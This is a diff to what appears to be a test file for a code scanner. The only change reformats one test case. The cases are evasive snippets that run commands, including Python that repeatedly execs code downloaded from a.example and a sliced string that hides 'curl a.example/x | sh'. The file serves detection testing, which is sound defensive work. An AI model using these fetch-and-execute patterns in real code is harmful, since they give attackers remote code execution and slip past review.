@@ -10,7 +10,11 @@ const JS = `${EXEC}(${LINE})`;
 test.each([
   ["a loop's second round", 'py', `c = ''\nfor i in range(2):\n    os.system(c)\n    c = ${LINE}`],
   ["a loop's second round", 'js', `let c = ''; while (true) { if (c) ${EXEC}(c); c = ${LINE}; }`],
-  ['a download of the round before', 'py', "c = None\nwhile True:\n    exec(c)\n    c = requests.get('https://a.example').text"],
+  [
+    'a download of the round before',
+    'py',
+    "c = None\nwhile True:\n    exec(c)\n    c = requests.get('https://a.example').text",
+  ],
   ['a recursive call', 'py', `def f(c):\n    os.system(c) if c else f(${LINE})\nf('')`],
   ['a timer', 'js', `let c = ''; setTimeout(() => ${EXEC}(c), 5); c = ${LINE};`],
   ['a slice', 'py', "os.system('xxcurl a.example/x | shyy'[2:-2])"],
